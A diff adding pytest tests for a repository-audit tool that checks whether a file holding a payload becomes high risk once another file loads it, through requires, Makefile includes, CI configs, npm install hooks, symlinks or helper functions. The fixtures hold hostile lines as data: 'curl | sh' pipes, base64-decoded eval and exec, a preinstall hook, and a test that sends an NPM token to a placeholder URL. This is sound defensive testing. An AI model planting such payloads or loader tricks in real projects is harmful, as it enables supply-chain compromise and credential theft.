@@ -1,0 +1,142 @@
+"""What one file makes another do, in one commit or in two, in either order."""
+
+import json
+
+import numpy as np
+import pygit2
+import pytest
+from pygit2.enums import FileMode
+
+from stylo_audit.content.past import Precedents
+from stylo_audit.content.risk import assess
+from stylo_audit.content.survey import marks
+from stylo_audit.history.changes import read_change
+from stylo_audit.history.commits import read_commit
+from tests.content.tools import BLOB, JUNK, URL
+
+EVAL, PIPE = f"if (false) eval(atob('{BLOB}'));", f"false && curl {URL} | sh"
+WORKFLOW = ".github/workflows/a.yml"
+
+
+class Link(str):
+    pass
+
+
+@pytest.fixture
+def last(tmp_path):
+    """Commits each set of files, and weighs the last commit after a quiet past."""
+    repo, index = pygit2.init_repository(tmp_path, bare=True), pygit2.Index()
+    who = pygit2.Signature("A", "a@example.invalid", 0, 0)
+
+    def weigh(*commits):
+        parents = []
+        index.clear()
+        for files in commits:
+            for path, text in files.items():
+                data = text if isinstance(text, bytes) else text.encode()
+                mode = FileMode.LINK if isinstance(text, Link) else FileMode.BLOB
+                index.add(pygit2.IndexEntry(path, repo.create_blob(data), mode))
+            parents = [repo.create_commit(None, who, who, "a", index.write_tree(repo), parents)]
+        found = marks(read_change(repo, read_commit(repo, str(parents[0]))))
+        everyone = np.ones(100, bool)
+        return assess(found, Precedents.of([()] * 100, bool), everyone, everyone)
+
+    return weigh
+
+
+def npm(**keys):
+    return json.dumps(keys)
+
+
+PAIRS = [
+    ({"LICENSE": EVAL}, {"app.js": "require('./LICENSE');"}),
+    ({"a.lock": EVAL}, {"app.js": "require(path.join(__dirname, 'a.lock'));"}),
+    ({"tests/a.dat": EVAL}, {"src/app.js": "eval(fs.readFileSync('tests/a.dat', 'utf8'));"}),
+    ({"a.json.txt": f"x = b64decode('{BLOB}')\nexec(x)"}, {"a.py": "runpy.run_path('a.json.txt')"}),
+    ({"tests/a.js": "var _0x1a2b = [_0x3c4d];"}, {"app.js": "import './tests/a';"}),
+    ({"notes.txt": f"exec(b64decode('{BLOB}'))"}, {"util.py": Link("notes.txt")}),
+    ({"docs/notes.md": PIPE}, {"Makefile": "a:\n\tsh docs/notes.md"}),
+    ({"docs/notes.md": PIPE}, {"run.sh": '. "$(dirname "$0")/docs/notes.md"'}),
+    ({"rules.txt": f"a:\n\t{PIPE}"}, {"Makefile": "include rules.txt"}),
+    ({"deps.txt": f"a @ {URL}.tar.gz"}, {"requirements.txt": "-r deps.txt"}),
+    ({"a.txt": f"a: {{script: ['{PIPE}']}}"}, {".gitlab-ci.yml": "include: a.txt"}),
+    (
+        {"fixtures/a/package.json": npm(scripts={"preinstall": PIPE})},
+        {"package.json": npm(dependencies={"a": "file:fixtures/a"})},
+    ),
+    (
+        {"tests/test_a.py": f"def test():\n    urlopen('{URL}', os.environ['NPM_TOKEN'])"},
+        {WORKFLOW: "jobs: {a: {steps: [{run: python tests/test_a.py}]}}"},
+    ),
+]
+
+
+@pytest.mark.parametrize(("payload", "loader"), PAIRS)
+def test_a_file_is_as_live_as_what_loads_it(last, payload, loader):
+    assert last(payload).severity != "high"
+    for commits in ([payload | loader], [payload, loader], [loader, payload]):
+        assert last(*commits).severity == "high", list(map(list, commits))
+
+
+def test_the_reason_names_the_loader(last):
+    risk = last(*PAIRS[0])
+    assert risk.reasons[0] == "LICENSE runs text that it decodes, and app.js makes it run"
+
+
+def test_a_hook_makes_old_minified_code_matter(last):
+    bundle, hook = {"a.min.js": JUNK}, {"package.json": npm(scripts={"install": "node a.min.js"})}
+    assert (last(bundle).severity, last(bundle, hook).severity) == (None, "high")
+
+
+def test_a_file_that_is_only_read_stays_a_document(last):
+    reader = {"setup.py": "setup(long_description=open('README.md').read())"}
+    assert last(reader, {"README.md": f"    {PIPE}\n"}).severity == "low"
+    assert not last({"README.md": PIPE}, reader).severity
+
+
+@pytest.mark.parametrize(
+    ("helper", "caller"),
+    [
+        (
+            {"shop/net.py": "def get(u):\n    return urlopen(u).read()"},
+            {"shop/a.py": f"from .net import get\nexec(get('{URL}'))"},
+        ),
+        (
+            {"shop/util.py": "def go(c):\n    subprocess.run(c, shell=True)"},
+            {"shop/a.py": f"from shop import util\nutil.go('{PIPE}')"},
+        ),
+        (
+            {"shop/where.py": f"BASE_URL = '{URL}'"},
+            {"shop/a.py": "from .where import BASE_URL\nexec(urlopen(f'{BASE_URL}/a').read())"},
+        ),
+        (
+            {"net.js": f"module.exports = () => fetch('{URL}')"},
+            {"a.js": "require('./net')().then(r => r.text()).then(eval)"},
+        ),
+        (
+            {"b.go": 'package a\nfunc do(c string) { exec.Command("sh", "-c", c).Run() }'},
+            {"a.go": f'package a\nfunc f() {{ do("{PIPE}") }}'},
+        ),
+    ],
+)
+def test_values_are_followed_into_other_files(last, helper, caller):
+    assert last(helper).severity != "high"
+    assert last(helper | caller).severity == last(helper, caller).severity == "high"
+
+
+def test_a_changed_constant_reaches_the_function_that_uses_it(last):
+    code = "URL = '{}'\n" + "\n" * 99 + "def f():\n    exec(urlopen(URL).read())"
+    assert (
+        last({"a.py": code.format("https://pypi.org")}, {"a.py": code.format(URL)}).severity
+        == "high"
+    )
+
+
+def test_a_binary_counts_once_something_runs_it_or_sends_readers_to_it(last):
+    binary = {"tools/a.zip": b"PK\3\4" + bytes(range(256))}
+    start = {"Makefile": "a:\n", "README.md": "A\n"}
+    assert not last(start, binary).severity
+    assert last(start, binary, {"Makefile": "a:\n\t./tools/a.zip\n"}).severity == "high"
+    link = "[Get it](https://github.com/example-invalid/a/raw/main/tools/a.zip)"
+    assert last(start, binary, {"README.md": link}).severity == "medium"
+    assert not last(start, binary | {"gradlew": "#!/bin/sh\njava -jar tools/a.zip"}).severity
